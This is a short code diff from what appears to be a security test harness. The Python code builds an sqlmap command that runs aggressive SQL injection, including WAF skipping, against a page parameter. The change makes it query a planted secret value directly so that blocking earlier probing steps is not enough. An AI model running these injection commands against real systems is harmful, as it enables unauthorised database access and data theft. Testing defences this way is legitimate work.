@@ -52,7 +52,8 @@ class Target:
             f"--url={self.url}/{page}?q={PAGES[page].ordinary[0]}", "-p", "q", *PAGES[page].hints,
             "--batch", "--dbms=PostgreSQL", "--level=5", "--risk=3", "--time-sec=1", "--skip-waf",
             "--ignore-proxy", "--ignore-stdin", "--disable-coloring", f"--output-dir={session}",
-            "--fresh-queries", "--dump", "-D", "public", "-T", "drawer", "-C", "item", *options,
+            # Straight to the secret, so that blocking the preliminaries is not enough.
+            "--force-dbms=PostgreSQL", "--fresh-queries", "--sql-query=SELECT MAX(item) FROM drawer", *options,
         ]  # fmt: skip
         environment = {**os.environ, "HOME": str(OUTPUT)}
         done = subprocess.run(
